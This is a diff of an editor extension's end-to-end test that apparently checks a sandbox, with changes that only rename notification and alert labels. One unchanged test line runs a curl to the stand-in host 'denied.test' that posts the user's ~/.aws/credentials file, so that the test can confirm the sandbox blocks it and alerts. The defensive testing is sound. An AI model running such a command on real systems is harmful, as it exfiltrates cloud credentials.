@@ -328,11 +328,11 @@ describeInEditor('the installed extension', (openEditor) => {
       const before = api.requests.length;
       await editor.command('bulkhead.run', `${curl('denied.test')} -d @$HOME/.aws/credentials; sleep 600`);
       await editor.row(await blockedView(), /^denied\.test/).waitFor();
-      await editor.clickNotification('.aws/credentials', 'Stop sandbox');
+      await editor.clickNotification('.aws/credentials', 'Stop Sandbox');
       await expect.poll(status).toContain('stopped');
       expect(api.requests).toHaveLength(before);
       const alerts = await editor.view('bulkhead.alerts', 'Alerts');
-      const alert = editor.row(alerts, '.aws/credentials');
+      const alert = editor.row(alerts, 'Looked for your keys');
       await until('the alert to unfold', async () => {
         if ((await alert.getAttribute('aria-expanded')) !== 'true') await click(alert);
         return (await alert.getAttribute('aria-expanded')) === 'true';
@@ -348,7 +348,7 @@ describeInEditor('the installed extension', (openEditor) => {
       await editor.pick('CSV');
       await expect.poll(() => editor.quickInput.locator('.quick-input-box input').inputValue()).toBe(file);
       await click(editor.quickInput.getByRole('button', { name: 'OK' }));
-      await editor.notification('The journal was written');
+      await editor.notification('Exported');
       expect(readFileSync(file, 'utf8')).toMatch(/^time,kind[^]*echo exported/);
     });
 
